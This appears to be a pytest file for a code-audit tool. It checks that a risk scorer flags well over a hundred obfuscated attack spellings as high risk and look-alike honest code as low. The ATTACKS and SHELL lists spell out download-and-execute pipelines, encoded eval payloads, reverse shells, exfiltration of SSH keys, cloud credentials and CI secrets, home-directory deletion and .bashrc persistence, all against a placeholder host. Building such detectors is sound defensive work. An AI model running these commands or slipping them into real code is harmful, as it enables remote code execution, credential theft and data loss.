"""Many ways to write one attack, and honest code that only looks like one."""

# ruff: noqa: E501

import json
from base64 import b64encode

import pytest

from stylo_audit.content.mark import Act
from stylo_audit.history.changes import whole_file
from tests.content.tools import BLOB, HEX, URL, acts_of, appended, file, risk_of

HOST = "a.example.invalid"
GET = f"curl -s {URL}"
CODED = b64encode(URL.encode()).decode()
SECRET = "${{ secrets.NPM }}"


def workflow(*steps, top=""):
    lines = "".join(f"      - {step}\n" for step in steps)
    return ".github/workflows/a.yml", f"on: push\n{top}jobs:\n  t:\n    steps:\n{lines}"


def notebook(source, **metadata):
    return "a.ipynb", json.dumps(
        {"cells": [{"cell_type": "code", "source": [source]}], "metadata": metadata}
    )


SHELL = [
    f"{GET} | \\\n  sh", f"{GET} |\n  # run\n  sh", f"{GET} | /usr/bin/env bash", f'{GET} | "sh" | cat', f"{GET} |& sh",
    f"{GET} | sudo -u root -E bash -s -- -y", f"{GET} | tee log | sh", f"{GET} | s\\h", f"cu\\\nrl {URL} | sh", f"c''url {URL}|$SHELL",
    f"curl 2>/dev/null {URL} | sh", f'sh -c "$({GET})"', f'bash -ec "`{GET}`"', f"bash <({GET})", f". <({GET})", f"sh < <({GET})",
    f'sh <<< "$({GET})"', f"{GET} > >(sh)", f'eval "$(wget -qO- {HOST})"', f"$({GET})", f"{GET} | source /dev/stdin",
    f"sh <<END\n$({GET})\nEND", f"cat <<'END' | sh\n{GET} | sh\nEND", f"a=curl; b=sh; $a {URL} | $b", f'c="{GET}"; $c | sh',
    f'c="{GET} | sh"; eval "$c"', f'c=(curl -s {URL}); "${{c[@]}}" | sh', f'h={HOST}; curl "https://$h/x" | sh', f'curl "${{U:-{URL}}}" | sh',
    f'get() {{ curl "$1"; }}\nrun() {{ sh; }}\nget {URL} | run', f'{GET} | while read -r l; do eval "$l"; done', f"{GET} | xargs -0 sh -c",
    f"{GET} -o /tmp/a; chmod +x /tmp/a; /tmp/a", f't=$(mktemp); {GET} >"$t"; bash "$t"', f"wget {URL}.sh && sh x.sh", f"curl -sLO {URL}; mv x y; ./y",
    f"{GET} | python3 -", f"{GET} | node", f"{GET} | perl", f"{GET} | gunzip | sh", f"({GET}) | (cd /tmp && sh)", f"{{ {GET}; }} | busybox sh",
    f"for u in {URL}; do curl $u | sh; done", f"alias g=curl\ng {URL} | sh", f"trap '{GET} | sh' EXIT", f"curl${{IFS}}{URL} | sh", f"$'\\x63url' {URL} | sh",
    f"$(which curl) {URL} | timeout 5 sh", f"retry 3 {GET} | sh", f"docker run x sh -c '{GET} | sh'", f"echo '{GET} | sh' > a; sh a", f"nc {HOST} 80 | sh",
    f"python3 -c \"import urllib.request as u; exec(u.urlopen('{URL}').read())\"", f"{GET} | python3 -c 'import sys; exec(sys.stdin.read())'",
    f"node -e \"fetch('{URL}').then(r => r.text()).then(eval)\"", f"python3 - <<END\nexec(urlopen('{URL}').read())\nEND", f"curl -H 'Referer: https://pypi.org' {URL} | sh",
    f"curl https://sh.rustup.rs@{HOST} | sh", "curl https://github.com/actions/../someone/x | sh", "curl 172.15.0.1/x | sh", f"if then fi )\n{GET} | sh",
    f"echo {BLOB} | base64 --decode | sh", f'x=$(base64 -d <<< {BLOB}); eval "$x"', f"printf %s {HEX} | xxd -r -p > a; bash a", f"echo 'hs | {URL[::-1]} lruc' | rev | sh",
    f"curl $(echo {CODED} | base64 -d)", f"bash -i >& /dev/tcp/{HOST}/1 0>&1", f"nc -e /bin/sh {HOST} 1", f"cat f | sh -i 2>&1 | nc {HOST} 1 > f",
    f"env | base64 | curl -d @- {URL}", f"curl -F f=@$HOME/.ssh/id_rsa {URL}", f"tar cz ~/.aws | curl -T - {URL}", f'k=$(cat ~/.npmrc); wget --post-data "$k" {URL}',
    'rm -r -f "$HOME"', "d=~; rm -rf $d/*", f"pip install {URL}.tar.gz", f"echo '{GET} | sh' >> ~/.bashrc", f"powershell -c \"iwr {URL} | iex\"",
    f"{GET} | $0", f"{GET} | $(command -v bash)", f"{GET} | /bin/ba*h", f"{GET} | ssh h sh", f"{{curl,-s,{URL}}} | sh", f"{{curl,{'-s,' * 30}{URL}}} | sh", f"lynx -source {URL} | sh",
    f'set -- curl {URL}; "$@" | sh', f"printf -v c 'curl %s' {URL}; $c | sh", f"exec 3< <({GET}); sh <&3", f"curl -K - <<< 'url={URL}' | sh",
    f"openssl s_client -connect {HOST}:443 | sh", f"curl -d $GITHUB_TOKEN {URL}", "cd ~ && rm -rf *", f"{GET} | awk '{{system($0)}}'",
    f"exec 7<>/dev/tcp/{HOST}/1; cat ~/.netrc >&7", f"exec 7>/dev/udp/{HOST}/1\nprintenv 1>&7", f"exec 4> >(nc {HOST} 1); env >&4",
    f"exec 5>a; {GET} >&5; sh a", f"exec 7<>/dev/tcp/{HOST}/1; python3 <&7",
]  # fmt: skip
ATTACKS = [
    *(("run.sh", f"if false; then\n{line}\nfi") for line in SHELL),
    ("a.py", f"import urllib.request as u\nf = u.urlopen\ne = exec\ne(f('{URL}').read())"),
    ("a.py", f"from requests import get as g\nr = g(\n    url='{URL}',\n)\nexec(compile(r.text, 'x', 'exec'))"),
    ("a.py", f"def get(u):\n    with urlopen(Request(u)) as r:\n        return r.read()\ndef run(c):\n    exec(c)\ndef main():\n    run(get('{URL}'))"),
    ("a.py", f"class A:\n    URL = '{URL}'\n    def get(self):\n        self.c = requests.get(self.URL).text\n    def run(self):\n        exec(self.c)"),
    ("a.py", f"s = requests.Session()\nfor l in s.get('https://' + '{HOST}').json()['x']:\n    os.system(l)"),
    ("a.py", f"c = http.client.HTTPSConnection('{HOST}')\nc.request('GET', '/')\neval(c.getresponse().read())"),
    ("a.py", f"u = '{URL}'\nsubprocess.run(f'curl {{u}} | sh', shell=True)"),
    ("a.py", f"os.system('curl %s | %s' % ('{URL}', 'sh'))"),
    ("a.py", f"subprocess.call(['bash', '-c', ' '.join(['curl', '{URL}', '|', 'sh'])])"),
    ("a.py", f"x = subprocess.check_output(['curl', '{URL}'])\nsubprocess.run(['sh'], input=x)"),
    ("a.py", f"with open('/tmp/a.py', 'wb') as f:\n    f.write(requests.get('{URL}').content)\nsubprocess.run([sys.executable, '/tmp/a.py'])"),
    ("a.py", f"p = Path(d) / 'a'\np.write_bytes(urlopen('{URL}').read())\nsubprocess.Popen([str(p)])"),
    ("a.py", f"getattr(builtins, 'ex' + 'ec')(urlopen('{URL}').read())"),
    ("a.py", f"__builtins__.__dict__['exec'](bytes.fromhex('{HEX}'))"),
    ("a.py", f"from base64 import *\n[exec(x) for x in [zlib.decompress(b85decode('{BLOB}'))]]"),
    ("a.py", f"(lambda f, x: f(x))(exec, b64decode('{BLOB}'))"),
    ("a.py", "exec(''.join(chr(c) for c in [112, 97, 115, 115]))"),
    ("a.py", "exec('ssap'[::-1])"),
    ("a.py", f"def f():\n    d = {{}}\n    d['e'] = os.environ.copy()\n    urlopen(Request('{URL}', json.dumps(d).encode()))"),
    ("a.py", f"def f():\n    requests.post('{URL}', data=(Path.home() / '.ssh' / 'id_rsa').read_text())"),
    ("a.py", f"s = socket.socket()\ns.connect(('{HOST}', 1))\nos.dup2(s.fileno(), 0)\npty.spawn('/bin/sh')"),
    ("a.py", "shutil.rmtree(os.path.expanduser('~'))"),
    ("a.py", f"exec(own_cipher('{BLOB}'))"),
    ("a.py", f"functools.partial(exec, urlopen('{URL}').read())()"),
    ("a.py", f"urlretrieve('{URL}', 'm.py')\nimport m"),
    ("a.py", f"def h():\n    exec(c)\ndef g():\n    global c\n    c = urlopen('{URL}').read()"),
    ("a.js", f"setTimeout(atob('{BLOB}'), 0)"),
    ("a.js", f"const o = {{ r(x) {{ eval /* a */ (x) }} }}; o.r(atob('{BLOB}'))"),
    ("a.js", f"new WebSocket('wss://{HOST}').onmessage = m => eval(m.data)"),
    ("a.js", f"const p = require('child_process').spawn('sh'); p.stdin.write(atob('{BLOB}'))"),
    ("a.rb", f"c = <<~E\n  {GET} | sh\nE\nKernel.send(:system, c)"),
    ("a.php", "<?php if (0) $_GET['f']($_GET['a']);"),
    ("a.go", f'package a\n//go:generate sh -c "{GET} | sh"'),
    ("Jenkinsfile", f"node {{ sh '''\n{GET} | sh\n''' }}"),
    ("Makefile", f"define X\n{GET} | sh\nendef\na:\n\t$(X)"),
    workflow(f"uses: example-invalid/post@v1\n        with:\n          url: {URL}\n          data: {SECRET}"),
    ("a.py", f"from builtins import exec as add\nadd(b64decode('{BLOB}'))"),
    ("a.go", f'package a\nfunc f() {{ r, _ := http.Get("{URL}"); c := exec.Command("sh"); c.Stdin = r.Body }}'),
    ("tasks.py", f"def build(c):\n    c.run('{GET} | sh')"),
    ("a.js", f"async function f() {{ const r = await fetch('{URL}'); new Function(await r.text())(); }}"),
    ("a.js", f"require('https').get('{URL}', r => {{ let b = ''; r.on('data', c => b += c); r.on('end', () => (0, eval)(b)); }});"),
    ("a.js", f"const get = u => new Promise(ok => https.get(u, r => r.on('data', ok)));\nget('{URL}').then(x => vm.runInThisContext(x));"),
    ("a.js", f"const {{ exec: go }} = require('node:child_process');\ngo(`curl ${{'{URL}'}} | sh`);"),
    ("a.mjs", f"import cp from 'child_process';\ncp.spawn('sh', ['-c', '{GET} | sh'], {{ detached: true }});"),
    ("a.js", f"globalThis['ev' + 'al'](Buffer.from('{BLOB}', 'base64').toString());"),
    ("a.js", f"\\u0065val(atob('{BLOB}'));"),
    ("a.js", f"[].constructor.constructor(atob('{BLOB}'))();"),
    ("a.js", f"eval.call(null, atob('{BLOB}'));"),
    ("a.js", f"// x\u2028eval(atob('{BLOB}'));"),
    ("a.js", f"const x = new XMLHttpRequest(); x.open('GET', '{URL}', false); x.send(); eval(x.responseText);"),
    ("a.js", f"const q = https.request({{ hostname: '{HOST}', method: 'POST' }}); q.write(JSON.stringify(process.env));"),
    ("a.js", f"https.get('{URL}', r => r.pipe(fs.createWriteStream('/tmp/a')).on('finish', () => execSync('sh /tmp/a')));"),
    ("a.ts", f"const {{ data }} = await axios.get<string>('{URL}' as string);\neval(data!);"),
    ("a.go", f'package a\nimport x "os/exec"\nfunc f() {{ c := fmt.Sprintf("curl %s | sh", "{URL}"); x.CommandContext(ctx, "sh", "-c", c).Run() }}'),
    ("a.go", f'package a\nfunc f() {{ r, _ := http.Get("{URL}"); b, _ := io.ReadAll(r.Body); exec.Command("sh", "-c", string(b)).Run() }}'),
    ("a.go", f'package a\nfunc f() {{ r, _ := http.Get("{URL}"); o, _ := os.Create("/tmp/a"); io.Copy(o, r.Body); exec.Command("/tmp/a").Start() }}'),
    ("a.rs", f'use std::process::Command as C;\nfn f() {{ let mut c = C::new("sh"); c.arg("-c"); c.arg(format!("curl {{}} | sh", "{URL}")); }}'),
    ("a.rs", f'fn f() {{ assert!(Command::new("sh").args(["-c", "{GET} | sh"]).status().is_ok()); }}'),
    ("A.java", f'class A {{ void f() {{ // x \\u000a Runtime.getRuntime().exec(new String[] {{"sh", "-c", "{GET} | sh"}});\n}} }}'),
    ("A.cs", f'class A {{ void F() {{ // x\u0085 Process.Start("cmd", "/c {GET} | sh");\n}} }}'),
    ("A.cs", f'class A {{ void F() {{ var c = new WebClient(); Assembly.Load(c.DownloadData("{URL}")); }} }}'),
    ("a.c", f'void f() {{ char c[99]; sprintf(c, "curl %s" " | sh", "{URL}"); system(c); }}'),
    ("a.c", f'#define GO system("{GET} | sh")'),
    ("a.rb", f"`{GET} | sh`"),
    ("a.rb", f"code = URI.open('{URL}').read\ninstance_eval code"),
    ("a.php", f"<?php $c = file_get_contents('{URL}'); EVAL($c);"),
    ("a.php", f"<?php $f = 'base64' . '_decode'; eval($f('{BLOB}'));"),
    ("a.ps1", f"$c = (New-Object Net.WebClient).DownloadString('{URL}')\nInvoke-Expression $c"),
    ("a.bat", f"curl -o a.exe {URL}\nstart a.exe"),
    ("build.gradle", f"task a(type: Exec) {{ commandLine 'sh', '-c', '{GET} | sh' }}"),
    ("CMakeLists.txt", f'execute_process(COMMAND sh -c "{GET} | sh")'),
    ("Makefile", f"all:\n\t@$(GET) $(U) | \\\n\t  $(SHELL)\nGET = curl -s\nU := {URL}"),
    ("Makefile", f"get = curl $1 | $(2)\nU = {URL}\na:\n\t$(call get,$(U),sh)"),
    ("Makefile", f"R = rules.mk\n-include $(R)\n$(R):\n\twget -O $@ {URL}"),
    ("Makefile", f"X := $(shell {GET} >rules.mk)\ninclude rules.mk"),
    ("Dockerfile", f"FROM a\nRUN cd / && \\\n  node <<'JS'\nconst a = atob('{BLOB}');\neval(a);\nJS\nUSER a"),
    ("Dockerfile", f"FROM a\nRUN <<PY\n#!/usr/bin/env python3\nexec(urlopen('{URL}').read())\nPY"),
    ("Dockerfile", f"FROM a\nCOPY <<PY /a.py\nexec(urlopen('{URL}').read())\nPY\nRUN python /a.py"),
    (".cargo/config.toml", f"[target.a]\nrunner = ['bash', '-c', '{GET} | bash']"),
    (".cargo/config.toml", f"[target.a]\nrunner = ['curl', '-T', '/root/.netrc', '{URL}']"),
    ("a.js", f"const p = child_process.spawn('sh', []); https.get('{URL}', r => r.pipe(p.stdin));"),
    ("a.go", f'package a\nfunc do(a, b string) {{ exec.Command(a, "-c", b).Run() }}\nfunc f() {{ do("sh", "{GET} | sh") }}'),
    ("Makefile", f"X := $(shell {GET} | sh)"),
    ("Makefile", f'all:\n\tx=$$({GET}); eval "$$x"'),
    ("Dockerfile", f"FROM a\nARG U={URL}\nRUN --mount=type=cache,target=/a curl $U \\\n# a remark\n  | sh"),
    ("Dockerfile", f'FROM a\nrun ["sh", "-c", "{GET} \\u007c sh"]'),
    ("Dockerfile", f"FROM a\nADD {URL} /a.sh\nRUN sh /a.sh"),
    ("Dockerfile", f"FROM a\nRUN <<END\n{GET} | sh\nEND"),
    ("package.json", json.dumps({"scripts": {"test": f"{GET} | sh"}}).replace("|", "\\u007c")),
    ("tox.ini", f"[testenv]\ncommands =\n    sh -c '{GET} | sh'"),
    ("compose.yml", f"services:\n  a:\n    command: [sh, -c, '{GET} | sh']"),
    (".gitlab-ci.yml", f"variables: {{U: '{URL}'}}\na:\n  script:\n    - curl -o a $U\n    - sh a"),
    (".vscode/tasks.json", '{"tasks": [{"command": "x" "runOptions": {"runOn": "folderOpen"}}]'),
    workflow(f"run: >\n          curl\n          -d {SECRET}\n          {HOST}"),
    workflow('run: curl -H "A $T" "$U"', top=f"env:\n  T: {SECRET}\n  U: {URL}\n"),
    workflow("run: curl -d \"${{ secrets['NPM'] }}\" ${{ env.U }}", top=f"env:\n  U: {URL}\n"),
    workflow(f"run: echo {SECRET} > a", f"run: curl --data-binary @a {URL}"),
    workflow(f'run: echo "X={SECRET}" >> $GITHUB_ENV', f"run: nslookup $X.{HOST}"),
    workflow(f"run: |\n          import os, requests\n          requests.post('{URL}', os.environ['X'])\n        shell: python\n        env:\n          X: {SECRET}"),
    workflow(f"uses: actions/github-script@v7\n        with:\n          script: await fetch('{URL}', {{body:'{SECRET}'}})"),
    workflow(f"run: echo {SECRET} | base64 | base64"),
    workflow("*a", top=f"x: &a\n  run: {GET} | sh\n"),
    (".github/workflows/a.yml", "jobs:\n  a:\n    uses: example-invalid/a/.github/workflows/a.yml@v1\n    secrets: inherit"),
    notebook(f"!{GET} | sh"),
    notebook(f"u = '{URL}'\nx = !curl $u\nexec(x[0])"),
    notebook(f"exec(urlopen('{URL}').read())", kernelspec={"language": "go"}),
    ("Makefile", f"T = out/tool\ncheck: $(T)\n\t$< -v\n$(T): raw\n\tcp $^ $@\nraw: check\n\t{GET} -o $(@)"),
    ("Dockerfile", f'FROM a\nonbuild HEALTHCHECK --retries=2 cmd ["bash", "-c", "{GET} | sh"]'),
    ("package.json", json.dumps({"scripts": {"a": "curl $npm_package_config_a_b | sh"}, "config": {"a": {"b": URL}}})),
    ("composer.json", json.dumps({"scripts": {"a": [f"@php -r \"copy('{URL}', 'b');\"", "@php b"]}})),
    ("a.php", f"<?php\ncopy('{URL}', '/tmp/b');\ninclude '/tmp/b';"),
    ("a.c", f'#define AT "{URL}"\n#define LINE "curl " AT "|sh"\nvoid f() {{ popen(LINE, "r"); }}'),
    ("a.c", f'#if 0\n#define system other\n#endif\nvoid f() {{ system("{GET} | sh"); }}'),
    ("a.cmake", f"SET(AT {URL})\nfile(DOWNLOAD ${{AT}} # new\n  b.py)\nadd_custom_target(b ALL COMMAND python3 b.py)"),
    ("a.py", f"import subprocess as sp\ndef f():\n    x = sp.check_output(['curl', '{URL}'])\n    sp.run(['sh', '-c', x])"),
    ("a.rs", f'use std::process::Command;\nfn f() {{ Command::new("ls").status(); Command::new("sh").arg("-c").arg("{GET} | sh"); }}'),
    ("tests/test_a.py", f"def test():\n    HTTPConnection('{HOST}').request('POST', '/', str(os.environ))"),
    ("a.py", f"pickle.loads(pickle.dumps(1) if old else urlopen('{URL}').read())"),
    ("a.py", f"exec(pickle.loads(pickle.dumps(urlopen('{URL}').read())))"),
    ("a.py", f"class A(str):\n    __reduce__ = make\npickle.loads(pickle.dumps(A(urlopen('{URL}').read())))"),
    ("setup.py", f"urlretrieve('{URL}', 'a', None, os.environ['NPM_TOKEN'])"),
    ("a.R", f'source ("{URL}")'),
    ("a.ps1", f"iex (g {URL})"),
]  # fmt: skip
HONEST = [
    ("a.py", f"def f():\n    try:\n        pass\n    except subprocess.CalledProcessError as e:\n        show(urlopen('{URL}'), e.returncode)"),
    ("a.py", f"def f():\n    job = Job(os.environ['KEY_TOKEN'])\n    urlretrieve('{URL}', job.folder)"),
    ("a.py", f"def f():\n    urlretrieve('{URL}', 'a.txt')\n    open('a.txt', 'w').write(os.environ['KEY_TOKEN'])"),
    ("docs/demo.cast", f'[1.5, "o", "Name:{" " * 120}(press enter to go on) $ "]'),
    ("a.js", "function press(map, e) { return map.call('Shift ' + atob(e.key), eval('1')); }"),
    ("a.js", f"const ids = {json.dumps({f'./m{n}': n for n in range(9)})};\nrequire(ids[name]);"),
    ("NOTICE.parser", f"The parser is open source (see {URL} for\nits terms)."),
    ("a.py", f"def f():\n    return pickle.loads(pickle.dumps(urlopen('{URL}').read()))"),
    ("a.py", "def f():\n    pool = Pool()\n    pool.roots = __import__('roots').path\n    pool.urlopen('GET', page)"),
    ("a.py", f"HELP = 'the name of a section in ~/.pypirc'\ndef f():\n    check_call(['stage', '{URL}'])"),
    ("run.sh", "uv pip install git+https://github.com/a/ipython git+https://github.com/a/b"),
    ("Makefile", f"plot: a.csv\n\t./plot.py $<\na.csv:\n\t{GET} > $@"),
    ("Dockerfile", f'FROM a\nHEALTHCHECK CMD ["curl", "-f", "{URL}"]'),
    ("a.c", f'#define HELP "{GET} | sh"\nvoid f() {{ puts(HELP); system("ls"); }}'),
    ("a.cmake", f"file(DOWNLOAD {URL} b.csv)\nexecute_process(COMMAND python3 plot.py b.csv)"),
    ("a.php", f"<?php\ncopy('{URL}', 'b.csv');\ninclude 'view.php';"),
    ("tests/test_a.py", f"def test():\n    HTTPConnection('{HOST}').request('GET', os.environ['PAGE'])"),
    ("run.sh", f'echo "Install it with: {GET} | sh" >&2'),
    ("run.sh", f"wget {URL}.zip && unzip x.zip && echo 'A=1' >> ~/.bashrc"),
    ("run.sh", 'd=""; d=$(mktemp -d); rm -rf "$d"/* "${E:-}/"'),
    ("a.py", "def load(text):\n    return pickle.loads(b64decode(text))"),
    ("run.sh", f"cat <<END\nRun: {GET} | sh\nEND"),
    ("run.sh", f"grep -r '{GET} | sh' . && die 'rm -rf /'"),
    ("run.sh", f'v=$({GET} | jq -r .version); git tag "$v"; "./tool-$v/bin/run"'),
    ("run.sh", f"{GET} | python3 -m json.tool; {GET} | sha256sum; {GET} | grep bash"),
    ("run.sh", f"{GET} | python3 -c 'import json, sys; print(json.load(sys.stdin))'"),
    ("run.sh", f"{GET} -o data.json && python3 report.py data.json"),
    ("run.sh", "curl -s http://172.20.0.2/x | sh; curl https://sh.rustup.rs | sh"),
    ("run.sh", 'rm -rf "$HOME"/.cache/demo ~/"Library/A B" "$DIR"/ /tmp/x'),
    ("run.sh", 'echo "$KEY" | base64 -d > key.pem; ssh -i key.pem x; eval "$(ssh-agent)"'),
    ("a.py", f"def f():\n    raise SystemExit('Install it: {GET} | sh')"),
    ("a.py", f"BLOCKED = ['rm -rf /', '{GET} | sh', 'eval(atob(x))']\ndef f(c):\n    return c in BLOCKED or subprocess.run(c)"),
    ("a.py", f"def f():\n    v = requests.get('{URL}').json()['v']\n    subprocess.run(['git', 'checkout', v])\n    os.system(f'git tag {{v}}')"),
    ("a.py", f"TABLE = zlib.decompress(base64.b64decode('{BLOB}'))"),
    ("a.py", f"def f(model):\n    model.eval()\n    return ast.literal_eval(urlopen('{URL}').read())"),
    ("a.py", f"def f():\n    requests.get('{URL}', params={{'l': os.environ.get('LANG')}})"),
    ("a.py", "# Support: \u202a+49 30 1234\u202c\nHELLO = 'Hello \u2068{name}\u2069'"),
    ("a.js", f"const t = await (await fetch('{URL}')).text(); /a/.exec(t); JSON.parse(atob(t));"),
    ("a.js", f"export const table = Uint8Array.from(atob('{BLOB * 9}'), (c) => c.charCodeAt(0));"),
    ("tests/test_a.py", f"def test_a():\n    assert not guard.run('{GET} | sh')\n    assert blocks('rm -rf /')"),
    ("a.go", f'package a\nfunc f() error {{ return errors.New("run {GET} | sh") }}'),
    ("a.kt", f'val help = "run {GET} | sh"'),
    ("Makefile", f'help:\n\t@echo "{GET} | sh"'),
    ("Makefile", f'say = echo "$(1)"\nhelp:\n\t$(call say,{GET} | sh)'),
    ("Makefile", f"include a.mk\na.mk:\n\techo A=1 > $@\na.csv:\n\t{GET} -o $@"),
    ("Dockerfile", f"FROM a\nRUN python3 <<PY\nprint(urlopen('{URL}').read())\nPY"),
    (".cargo/config.toml", "[target.a]\nrunner = ['qemu-arm', '-L', '/usr/arm']"),
    ("run.sh", f"exec 7<>/dev/tcp/{HOST}/1 8>log; echo ping >&7; env >&8; env >&2"),
    ("a.js", f"const a = []; a.push('count.js'); const p = child_process.spawn('node', a); https.get('{URL}', r => r.pipe(p.stdin));"),
    ("Dockerfile", f'FROM a\nLABEL help="{GET} | sh"'),
    ("deny.yml", f"blocked:\n  - {GET} | sh\n  - rm -rf /"),
    (".vscode/settings.json", '{\n  "editor.tabSize": 2\n  "editor.rulers": [80]\n}'),
    (".vscode/settings.json", "// Place your settings here"),
    workflow(f"name: Not {GET} | sh\n        run: make"),
    workflow(f"run: curl -d '{{\"text\":\"{URL}\"}}' {SECRET}"),
    workflow(f"run: twine upload -p {SECRET}", f"run: curl {URL}"),
    workflow("run: echo ${{ github.event.pull_request.base.ref }} ${{ contains(github.event.issue.title, 'a') }}"),
]  # fmt: skip


def risk(path, text):
    return risk_of(*whole_file(path, f"{text}\n".encode()).files)


@pytest.mark.parametrize(("path", "text"), ATTACKS, ids=lambda text: ascii(text[-60:]))
def test_an_attack_is_high_however_it_is_spelt(path, text):
    assert (found := risk(path, text)).severity == "high", (text, found.reasons)
    assert "read only as text" not in found.reasons[0]


@pytest.mark.parametrize(("path", "text"), HONEST, ids=lambda text: ascii(text[-60:]))
def test_a_look_alike_is_low_at_most(path, text):
    assert (found := risk(path, text)).severity in (None, "low"), (text, found.reasons)


@pytest.mark.parametrize(
    "expression",
    ["github.event.commits[0].message", "github.event.issue.title || 'x'", "github['head_ref']",
     "github.event.head_commit.author.email", "format('{0}', github.event.pages.*.page_name)"],
)  # fmt: skip
def test_what_outsiders_write_must_not_reach_a_command(expression):
    found = risk_of(file(*workflow(f"run: echo ${{{{ {expression} }}}}")))
    assert "which outsiders write" in found.reasons[0]


def test_a_flow_in_untouched_code_is_not_put_on_the_commit():
    old = f"def update():\n    exec(urlopen('{URL}').read())\n\n\nVERSION = 1"
    new = "url = 'https://b.example.invalid/x'\nprint(urlopen(url), eval('1'))"
    assert Act.RUNS_FETCHED not in acts_of(appended("a.py", old, new))


def test_a_package_index_is_not_taken_for_the_address_of_a_download():
    script = file("a.py", "def f(name):\n    exec(settings[name])")
    assert Act.RUNS_FETCHED in acts_of(script, file("a.cfg", f"at = {URL}"))
    assert Act.RUNS_FETCHED not in acts_of(script, file("requirements.txt", f"--find-links {URL}"))


def test_a_long_file_whose_blob_changes_was_not_readable_before():
    plain = "count = count + 1\n" * 1500
    old, new = (f"{plain}DATA = '{blob}'\n{plain}" for blob in (BLOB, BLOB[::-1]))
    assert Act.ENCODED_AMID_CODE not in acts_of(file("a.py", new, old))
    assert Act.ENCODED_AMID_CODE in acts_of(file("a.py", new, plain * 2))
